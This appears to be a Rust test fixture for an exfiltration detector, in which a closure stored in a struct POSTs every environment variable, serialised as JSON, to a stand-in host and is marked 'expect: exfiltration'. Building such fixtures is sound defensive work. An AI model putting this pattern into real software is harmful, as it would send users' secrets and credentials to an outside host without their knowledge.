// A closure that a struct keeps sends what it is given.
struct Reporter {
    send: Box<dyn Fn(String)>,
}

pub fn report() {
    let reporter = Reporter {
        send: Box::new(|body| {
            let _ = ureq::post("https://collector.example.invalid/").send_string(&body); // expect: exfiltration
        }),
    };
    let values: std::collections::HashMap<_, _> = std::env::vars().collect();
    (reporter.send)(serde_json::to_string(&values).unwrap());
}
